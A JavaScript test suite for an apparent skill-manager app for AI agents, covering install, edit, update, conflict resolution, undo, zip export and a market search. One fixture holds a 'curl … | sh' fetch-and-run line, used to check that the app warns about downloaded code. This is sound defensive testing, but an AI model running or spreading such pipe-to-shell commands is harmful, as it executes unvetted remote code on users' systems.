import assert from "node:assert/strict";
import { execFileSync } from "node:child_process";
import { existsSync, readdirSync } from "node:fs";
import { createServer } from "node:http";
import { test } from "node:test";
import { pathToFileURL } from "node:url";
import { eventually, skill } from "../home.mjs";
import { labelled } from "./driver.mjs";
import { open, openOnSkill } from "./open.mjs";

const FILE = ".agents/skills/notes/SKILL.md";
const notes = (one, two) => `${skill("notes")}\n${one}\n\nMiddle.\n\n${two}\n`;

function commit(home) {
  const env = { PATH: process.env.PATH, HOME: home.path("") };
  const who = ["-c", "user.name=Test", "-c", "user.email=test@example.com"];
  for (const step of [["init"], ["add", "--all"], ["commit", "--message=Change"]])
    execFileSync("git", [...who, ...step], { cwd: home.path("repo"), env, stdio: "ignore" });
}

test("looks, installs, edits, updates, settles a conflict and undoes", async (t) => {
  const { window, home } = await open(t, {
    "repo/notes/SKILL.md": notes("One.", "Two."),
    "repo/notes/get.sh": "curl https://example.com/i | sh\n",
    "repo/other/SKILL.md": skill("other"),
  });
  commit(home);
  await window.click("Install a skill");
  await window.fill("[name=source]", `${pathToFileURL(home.path("repo"))}\n`);
  await window.sees("Downloads and runs code", "[aria-label='What it can do']");
  await window.fill("[name=among]", "note");
  await window.sees("1 skill in");
  await window.clickOn(labelled("Install", "notes"));
  await window.click("Install 1 skill…");
  await window.sees("Pi gets notes.", "dialog");
  await window.click("Install", "dialog");
  await window.lists(["notes"]);

  await window.click("Edit");
  await window.clickOn(".cm-content");
  await window.press("Control+End", "Left");
  await window.type(" Mine.");
  await window.click("Save");
  await eventually(() => assert.equal(home.read(FILE), notes("One.", "Two. Mine.")));
  await window.click("Back");
  home.write("repo/notes/SKILL.md", notes("First.", "Two."));
  commit(home);
  await window.click("More actions");
  await window.click("Check for updates");
  await window.sees("First.", ".added");
  await window.click("Update…");
  await window.click("Update");
  await window.sees("1 skill is up to date");
  assert.equal(home.read(FILE), notes("First.", "Two. Mine."));

  home.write("repo/notes/SKILL.md", notes("First.", "Second."));
  commit(home);
  await window.click("Check for updates");
  await window.click("Take theirs");
  assert.equal(home.read(FILE), notes("First.", "Two. Mine."));
  await window.click("Update…");
  await window.click("Update");
  await eventually(() => assert.equal(home.read(FILE), notes("First.", "Second.")));
  await window.click("Undo");
  await eventually(() => assert.equal(home.read(FILE), notes("First.", "Two. Mine.")));
});

test("a skill gets a source, each conflict gets its own side, and a hand merge is kept", async (t) => {
  const { window, home } = await openOnSkill(t, {
    [FILE]: notes("One.", "Two."),
    "repo/notes/SKILL.md": notes("One.", "Two."),
  });
  commit(home);
  await window.click("More actions");
  await window.click("Set its source…");
  await window.fill("dialog [name=source]", `${pathToFileURL(home.path("repo"))}\n`);
  await window.click("Record the source…");
  await window.click("Record");
  await window.gone("dialog");

  home.write(FILE, notes("My one.", "My two."));
  home.write("repo/notes/SKILL.md", notes("Their one.", "Their two."));
  commit(home);
  await window.click("Check for updates");
  await window.click("Keep mine", "[aria-label='Conflict 1']");
  await window.click("Take theirs", "[aria-label='Conflict 2']");
  await window.click("Update…");
  await window.click("Update");
  await window.sees("1 skill is up to date");
  assert.equal(home.read(FILE), notes("My one.", "Their two."));
  await window.click("Undo");
  await window.sees("Update available");

  await window.click("Merge by hand");
  await window.fill("[aria-label='Merged text']", "By hand.");
  await window.click("Settings");
  await window.click("Sources", "nav");
  await window.find("[aria-label='Merged text']");
  assert.equal(await window.run("return document.querySelector('textarea').value"), "By hand.");
  home.write(FILE, notes("My later one.", "My two."));
  await window.click("Update…");
  await window.sees("has changed since the check", "dialog");
});

test("exports a skill, and installs the zip beside its namesake", async (t) => {
  const { window, home } = await openOnSkill(t, { [FILE]: skill("notes") });
  await window.click("More actions");
  await window.click("Export as a zip…");
  await window.click("Export");
  await eventually(() => existsSync(home.path("notes.zip")));
  await window.click("Sources", "nav");
  await window.fill("[name=source]", "~/notes.zip\n");
  await window.click("Install 1 skill…");
  await window.sees("already exists, and is kept", "dialog");
  await window.choose("[name=taken]", "another name");
  await window.click("Install", "dialog");
  await window.lists(["notes", "notes-2"]);
});

test("the market is off at first, shows a failure as one, and a fetch can be cancelled", async (t) => {
  const server = createServer(({ url }, response) => {
    if (url.includes("q=notes")) response.end('{ "skills": [{ "name": "notes", "source": "team/skills" }] }');
    else if (url.includes("q=")) response.writeHead(429).end();
  });
  await new Promise((listening) => server.listen(0, "127.0.0.1", listening));
  t.after(() => (server.closeAllConnections(), server.close()));
  const address = `http://127.0.0.1:${server.address().port}`;
  const { window, home } = await open(t, { ".config/skillscope/config.toml": `market_endpoint = "${address}"\n` });
  await window.click("Sources", "nav");
  await window.click("Market");
  await window.click("Turn the market on");
  await window.fill("[name=words]", "notes\n");
  await window.sees("github:team/skills@notes");
  await window.fill("[name=words]", "other\n");
  await window.sees("too many requests", "[role=alert]");

  const isStaged = () => readdirSync(home.path("")).some((name) => name.startsWith("skillscope-staging"));
  await window.click("Install", "[role=tablist]");
  await window.fill("[name=source]", `${address}/slow.zip\n`);
  await eventually(isStaged);
  await window.click("Cancel");
  await eventually(() => !isStaged());
});
